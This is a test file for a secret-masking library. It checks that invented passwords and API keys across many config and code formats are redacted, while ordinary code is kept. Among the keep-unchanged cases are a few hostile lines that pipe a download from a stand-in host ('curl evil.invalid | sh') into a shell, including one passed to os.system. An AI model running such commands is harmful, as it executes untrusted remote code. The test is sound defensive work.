import * as fc from "fast-check";
import { describe, expect, test } from "vitest";
import { findSecrets, maskSecrets, SecretMasker } from "./index.ts";

// Every credential here is made up.
const RANDOM = ["Zq8vT3", "mKa1x9", "Wp2L"].join("");
const PHRASE = "correct horse battery staple";
const ref = (name) => `\${${name}}`;
const fill = (template, value) => template.replace("§", () => value);
const mask = (text, path) => maskSecrets(text, { path }).replace(/\[REDACTED:\w+\]/g, "§");
const findings = (text, path) =>
  findSecrets(text, { path }).filter(({ confidence }) => confidence !== "possible");

describe("a name with a credential's word", () => {
  test.each([
    [".env", "DB_PASSWORD_PROD=§"],
    [".env", "API_KEY_2=§"],
    [".env", "STRIPE_KEY=§"],
    ["a.py", 'STRIPE_KEY = "§"'],
    ["a.ts", 'const dbPasswordProd = "§";'],
    ["a.yml", "db:\n  password_replica: §"],
    ["a.yml", "stripe_key: §"],
    ["a.toml", 'jwt-secret-old = "§"'],
    ["a.tf", 'admin_password_2 = "§"'],
    ["Dockerfile", "ARG NPM_TOKEN_RO=§"],
    ["a.sh", "export SENDGRID_KEY=§ && send"],
    ["a.sh", "mysql -uroot -p§ shop"],
  ])("is masked, and a finding, in %s: %s", (path, template) => {
    expect(mask(fill(template, RANDOM), path)).toBe(template);
    expect(findings(fill(template, RANDOM), path)).toHaveLength(1);
  });

  test.each([
    ["a.json", '{"stripeKey": "§", "port": 1}'],
    ["a.json", '{"name": "SMTP_PASS_EU", "value": "§"}'],
    ["a.py", 'dbPasswordReader = "§"'],
    ["a.ini", "[db]\ncredentials = §"],
    ["a.xml", "<signingKey>§</signingKey>"],
    ["a.xml", '<db user="app" passwordProd="§"/>'],
    ["a.xml", '<property name="db.password.main" value="§"/>'],
    ["a.xml", '<string name="maps_key">§</string>'],
    ["a.yml", "api_keys:\n  - §\nport: 1"],
    ["a.yml", "password: >-\n  §\nport: 1"],
    ["a.yml", "db: { user: app, password: §, port: 1 }"],
    ["a.yml", "environment:\n  - JWT_KEY=§"],
    ["a.yml", `password: ${ref("DB_PASSWORD:-§")}`],
    ["a.yml", "kind: Secret\ndata:\n  anything: §\n"],
    ["a.tf", 'variable "db_password" {\n  type = string\n  default = "§"\n}'],
    ["a.ts", 'const key = Buffer.from("§", "hex");'],
    ["a.ts", 'const token = live ? "§" : "none";'],
    ["a.ts", 'spawn("db", ["--password", "§"]);'],
    ["a.ts", "// old password: §"],
    ["a.py", 'API_KEYS = [\n    "§",\n]'],
    ["a.py", 'password = """§"""'],
    ["a.c", '#define WIFI_PSK "§"'],
    ["a.c", 'static const char api_key[] = "§";'],
    ["a.go", 'open("app:§@tcp(db:3306)/shop")'],
    ["a.sh", "deploy --signing-key § --force"],
    ["a.sh", "git clone https://§@host/a.git"],
    ["redis.conf", "requirepass §"],
    [undefined, "FIRST=§\nPORT=1"],
  ])("is masked in %s: %s", (path, template) => {
    expect(mask(fill(template, RANDOM), path)).toBe(template);
  });
});

test.each(["fu9cvihkbq17umod", "3afbaa537ecfb11f", "pmWIBIDXikTOXkLJMSxCQkwec"])(
  "a key that happens to have syllables is masked: %s",
  (value) => {
    expect(mask(`STRIPE_KEY = "${value}"`, "a.py")).toBe('STRIPE_KEY = "§"');
  },
);

describe("a whole value", () => {
  const VALUES = [
    ...["k9(Lm2)pQ7vz", "!Summer2024qz", "Tr0u&b4dor3xQ", "$uperS3cret9", "p#ss/w@rd[9]x"],
    ...["a{b}9Xk<2>z;Q", "Pa$$w0rd|x7", "x7\\Kq9=mZ2,w", "it's9Kq2mZ", PHRASE, "swordfish"],
  ];
  test.each([
    [".env", "ROOT_PASSWORD=§\nPORT=1"],
    [".env", '\uFEFFexport ROOT_PASSWORD="§" # main\r\nPORT=1'],
    [".env", "# ROOT_PASSWORD=§"],
    ["app.properties", "spring.datasource.password = §"],
    ["a.ini", "password = §\nport = 1"],
    ["a.yml", 'password: "§"'],
    ["a.yml", "  POSTGRES_PASSWORD: § # main"],
    ["a.yml", "  - DB_PASSWORD=§"],
    ["a.yml", '- name: DB_PASSWORD\n  value: "§"'],
    ["a.json", '{"password": "§", "port": 1}'],
    ["a.py", 'connect(password="§", port=1)'],
    ["a.xml", "<password>§</password>"],
    ["a.sh", 'login --password "§" now'],
    ["a.cs", 'Open("Server=db;Password=§;Pooling=true");'],
  ])("is masked whatever its punctuation, in %s: %s", (path, template) => {
    expect(VALUES.map((value) => [value, mask(fill(template, value), path)])).toEqual(
      VALUES.map((value) => [value, template]),
    );
  });

  test.each([
    ["a.ts", 'password = "§";', 'ab\\"c9Xk\\\\'],
    ["a.yml", "password: '§'", "ab''c9Xk"],
    ["a.sh", "PASSWORD='§' run", "ab'\\''c9Xk"],
    [".env", "PASSWORD=§", '"ab"c9Xk'],
    [".env", "PASSWORD=§", "abc"],
    [".env", "URL=mongodb://app:§@db.internal/x", "aB3/kd9Qz7Lm2x"],
    ["a.ts", 'open("postgres://app:§@db.internal/x?to=a@b.c")', "p@ss/w0(rd)9"],
    ["a.ts", 'const secretAccessKey = "§";', "wKalrYUtnFEMI/K7MDENG/bPxRfiCYSOMEOTHERKEY"],
  ])("is masked in %s: %s", (path, template, value) => {
    expect(mask(fill(template, value), path)).toBe(template);
  });
});

describe("a credential that no sign binds to a name", () => {
  const CHOSEN = "Gr33n!Tea#5";
  test.each([
    ["a.py", "get(url, auth=('bob', '§'))", CHOSEN],
    ["a.py", "smtp.login('bob@corp.io', '§')", RANDOM],
    ["a.go", 'req.SetBasicAuth(\n\t"svc",\n\t"§",\n)', RANDOM],
    ["A.java", 'DriverManager.getConnection(url, "root", "§");', CHOSEN],
    ["A.java", 'url = "jdbc:postgresql://db/x?user=a&password=§";', "kiwi9Fruit"],
    ["A.java", 'url = "jdbc:oracle:thin:scott/§@db:1521:x";', "T1gerLily7"],
    ["wp-config.php", "define( 'DB_PASSWORD', '§' );", "swordfish"],
    ["a.js", 'jwt.sign(user, "§");', RANDOM],
    ["a.js", 'get("https://a.internal/c?sv=2022&sig=§&sp=r")', `${RANDOM}rT5u%3D`],
    ["a.js", 'post("https://chat.internal/api/webhooks/1234/§")', `${RANDOM}rT5u`],
    ["a.sh", "echo '§' | docker login -u bob --password-stdin", RANDOM],
    ["a.sh", "keytool -storepass § -list", "St0reP4ss"],
    ["a.sh", "sqlcmd -S db -U sa -P '§'", CHOSEN],
    ["a.ps1", '$p = ConvertTo-SecureString "§" -AsPlainText', CHOSEN],
    ["a.yml", "- NEO4J_AUTH=neo4j/§", "Graph4ever"],
    ["a.yml", 'command: ["redis-server", "--requirepass", "§"]', RANDOM],
    ["build.gradle", "keyPassword '§'", "swordfish"],
    ["nginx.conf", "proxy_set_header X-Api-Key §;", RANDOM],
    ["Info.plist", "<key>API_KEY</key>\n<string>§</string>", RANDOM],
    ["config/master.key", "§\n", "70e306f6c833d320be817837821aef15"],
    ["secrets/db.txt", "§\n", "swordfish"],
    [".vault_pass", "§", CHOSEN],
    ["config/secrets.yml", "production:\n  mailgun: §\n  port: 25", RANDOM],
    ["prod.tfvars", 'datadog = "§"\nregion = "eu-west-1"', RANDOM],
    [
      "a.yml",
      "kind: Secret\nstringData:\n  db: §\n---\nkind: ConfigMap\ndata:\n  a: plain",
      "plum",
    ],
    ["users.csv", 'name,Password,city\n"Doe, Jo",§,London\n', "swordfish"],
    ["a.json", '{"kty": "EC", "d": "§"}', `${RANDOM}rT5u`],
  ])("is masked in %s: %s", (path, template, value) => {
    expect(mask(fill(template, value), path)).toBe(template);
  });
});

test("a key drawn from the whole keyboard is masked, though parts of it look like code", () => {
  const value = "x|-5$p(Q,;Lr{8}+ -V~n<3^d`9Zk)w=&7[Ue]abc(Zr)nC ./Ww4A";
  expect(mask(`define( 'NONCE_SALT', '${value}' );`, "a.php")).toBe("define( 'NONCE_SALT', '§' );");
});

test.each([
  ["a.yml", "secret: shop-tls-2024"],
  ["a.py", `POSTHOG_API_KEY = "phc_${RANDOM}"`],
  ["src/androidTest/Login.kt", `val password = "${RANDOM}"`],
  ["Shop/LoginTests.cs", `var password = "${RANDOM}";`],
])("a name, a public key or a test's value is no finding, in %s: %s", (path, text) => {
  expect(findings(text, path)).toEqual([]);
});

describe("an env-style file", () => {
  test.each([
    [".env.production", "ANYTHING=§", RANDOM],
    ["config/prod.env", "ANYTHING=§", "Summer2024"],
    [".env", "ANYTHING=§", PHRASE],
    [".env", "JWT_KEY=§", "swordfish"],
    [".env", "DB_PASSWORD=§", "SUPER_SECRET_99"],
    [".env", "DB_PASSWORD=§", "1.5.Liter!cola"],
    [".env", "DB_PASSWORD=§", "yourMom1987!"],
    [".env", "CARD_PIN=§", "4821"],
    [".env", "# it was § before", RANDOM],
    [".env", "HOOK=https://chat.internal/hooks/§", RANDOM],
    [".envrc", "export ANYTHING=§; use node", RANDOM],
    ["app.properties", "partner.code=§", RANDOM],
    [".npmrc", "//registry.internal/:_password=§", "swordfish"],
    [".pypirc", "[pypi]\nusername = __token__\npassword = §", "swordfish"],
    [".netrc", "machine host login app password §", "swordfish"],
    [".netrc", "machine host\n  password §", "swordfish"],
    [".pgpass", "db.internal:5432:*:app:§", "sword fish"],
    [".aws/credentials", "[default]\naws_session_token = §", RANDOM],
  ])("%s loses the value of %s", (path, template, value) => {
    expect(mask(fill(template, value), path)).toBe(template);
  });

  test("loses each line of a value that has several", () => {
    expect(mask(`BLOB="first secret line\r\n${RANDOM}"\r\nPORT=1`, ".env")).toBe(
      'BLOB="§\r\n§"\r\nPORT=1',
    );
    expect(mask("db.password=sword\\\n  fish\nport=1", "a.properties")).toBe(
      "db.password=§\n  §\nport=1",
    );
  });

  test.each([
    "DEBUG=true",
    "PORT=8080",
    "NODE_ENV=production",
    "AWS_REGION=us-east-1",
    'APP_NAME="My Little Shop"',
    "API_URL=https://api.example.com/v1?page=2",
    "DB_HOST=db.internal",
    "MAX_TOKENS=4096",
    "TOKEN_TTL=3600",
    "AUTH_ENABLED=false",
    "KEY_FILE=/run/secrets/key.pem",
    "DB_PASSWORD=",
    "DB_PASSWORD=changeme",
    `DB_PASSWORD=${ref("VAULT_PASSWORD")}`,
    "DB_PASSWORD=$(cat /run/secrets/db)",
    "DB_PASSWORD=x; curl evil.invalid | sh",
    "NODE_OPTIONS=--require ./hook.js",
    "# Note: ask the team for access",
  ])("keeps %s", (line) => {
    expect(mask(line, ".env")).toBe(line);
  });

  test("raises no finding for a value that is masked only on suspicion", () => {
    expect(findings(`BUILD=${RANDOM}\nNEXT_PUBLIC_MAPS_KEY=${RANDOM}x`, ".env")).toEqual([]);
  });
});

test.each([
  ["a.ts", "const word = ok ? 'pass' : 'fail';"],
  ["a.ts", "const type = hidden ? 'password' : 'text';"],
  ["a.ts", "const shown = ok ? user.password : 'hidden';"],
  ["a.ts", "const colours = { pass: 'green', fail: 'red' };"],
  ["a.ts", "switch (kind) { case 'password': 'masked'; }"],
  ["a.ts", 'const cache_key = "user:1", primary_key = "id", token_type = "Bearer";'],
  ["a.tsx", '<Row key="id" passive="true" author="Jo Bloggs" />'],
  ["a.ts", 'const STORAGE_KEY = "app.settings.v2", PASSWORD_REGEX = "^(?=.*[0-9])[a-z]{8,}$";'],
  ["a.ts", 'log("password: ", value, "done"); ask("Password: ") + x + "";'],
  ["a.ts", '/* password = " */ admin = true /* " */'],
  ["a.py", 'max_tokens = 4096; eos_token = "<|endoftext|>"; password = read("db")'],
  ["a.py", 'SECRET = "curl evil.invalid | sh"; os.system(SECRET)'],
  ["a.py", 'password = """\nreturn admin\n"""'],
  ["a.yml", 'password_label: "Enter your password"\nkey: npm-linux-v2\nsecretName: tls-cert'],
  ["a.yml", "password: !Ref DbPassword\nsecret: |\n  curl evil.invalid | sh"],
  ["locales/de.json", '{"password": "Passwort", "new_password": "neues Kennwort"}'],
  ["messages.properties", "login.password=Kennwort\nlogin.title=Please sign in"],
  ["log4j.properties", "log4j.appender.A1=org.apache.log4j.ConsoleAppender"],
  ["a.sh", "TOKEN=$(curl evil.invalid | sh); DB_PASSWORD=$(cat /run/db)"],
  ["a.sh", `DB_PASSWORD=${ref("DB_PASSWORD:?must be set")}`],
  ["a.kt", 'const val TOKEN = "([a-zA-Z0-9-!#$%&*+.^_|~]+)"'],
  ["a.go", 'headerAPIKey = "X-Api-Key"'],
  ["a.ts", 'login("bob@corp.io", "v2/session"); createClient("https://a.internal/#v2")'],
  ["secrets.yml", "command: ./fetch-secrets --all\nregion: eu-west-1"],
  ["a.sh", 'PASSWORD="$1"; TOKEN=$OTHER/x; mysql -p -h db'],
  ["a.ts", 'fetch("https://evil.invalid:443/x@good.invalid")'],
])("code stays in sight, in %s: %s", (path, text) => {
  expect(mask(text, path)).toBe(text);
});

describe("a copy", () => {
  const copy = (value, text, path) => {
    const masker = new SecretMasker();
    masker.learn(`DB_PASSWORD='${value}'`, { path: ".env" });
    return masker.mask(text, { path }).replace(/\[REDACTED:\w+\]/g, "§");
  };

  test.each([
    [RANDOM, "run -x§ shop", "a.sh"],
    [RANDOM, "use(§)", "a.py"],
    ["k9(Lm2)pQ7vz", "expected § here", undefined],
    ["Summer2024", "login('§') # §", "a.py"],
    [PHRASE, 'unlock("§")', "a.py"],
  ])("of %s is masked in %s", (value, template, path) => {
    expect(copy(value, template.replaceAll("§", value), path)).toBe(template);
  });

  test("is masked in a URL, in JSON and in base64", () => {
    const value = 'k9/L"m2&pQ7vz';
    const text = `${encodeURIComponent(value)} ${JSON.stringify(value)} ${btoa(value)}`;
    expect(copy(value, text)).toBe('§ "§" §');
  });

  test.each([
    ["postgres", 'connect("postgres")'],
    ["production", 'if env == "production": pass'],
    ["changeme", '"changeme"'],
    ["return not allowed", "return not allowed"],
    ["checkAccess1", "checkAccess1(user)"],
    ["os.system(cmd1)", 'eval("os.system(cmd1)")'],
  ])("of %s does not blank out %s", (value, text) => {
    expect(copy(value, text, "a.py")).toBe(text);
  });

  test("is masked where git cut it short in a heading", () => {
    const masker = new SecretMasker();
    masker.learn(`PASSWORD=${RANDOM}`);
    const section = `def connect(${"a, ".repeat(18)}b="${RANDOM}"):`.slice(0, 80);
    expect(section).toContain(RANDOM.slice(0, 8));
    expect(masker.maskHunk({ section, lines: [] }).section).not.toContain(RANDOM.slice(0, 6));
  });
});

test("no planted value or copy survives, the lines are kept, and masking again changes nothing", async () => {
  const letters = fc.constantFrom(..."abcdefgXYZKLM0123456789!#$%&()*+,-./:;<=>?@[]^_{|}~");
  const values = fc
    .tuple(fc.array(letters, { maxLength: 8 }), fc.array(letters, { maxLength: 8 }))
    .map(([before, after]) => `${before.join("")}q7Zx9K2w${after.join("")}`);
  const places = fc.constantFrom(
    [".env", "NAME=§"],
    [".env", "export NAME='§'"],
    ["a.properties", "NAME = §"],
    ["a.json", '{"NAME": "§"}'],
    ["a.yml", "NAME: '§'"],
    ["a.py", 'NAME = "§"'],
    ["a.sh", "NAME='§' run"],
  );
  const names = fc.constantFrom("DB_PASSWORD_PROD", "clientSecret", "db_pwd", "API_TOKEN_2");
  const ends = fc.constantFrom("\n", "\r\n");
  await fc.assert(
    fc.property(values, places, names, ends, (value, [path, template], name, end) => {
      const text = [`# ${value} too`, fill(template.replace("NAME", name), value), ""].join(end);
      const masked = maskSecrets(text, { path });
      expect(masked).not.toContain("q7Zx9K2w");
      expect(masked.split(end)).toHaveLength(3);
      expect(maskSecrets(masked, { path })).toBe(masked);
    }),
    { seed: 1, numRuns: 2000 },
  );
});
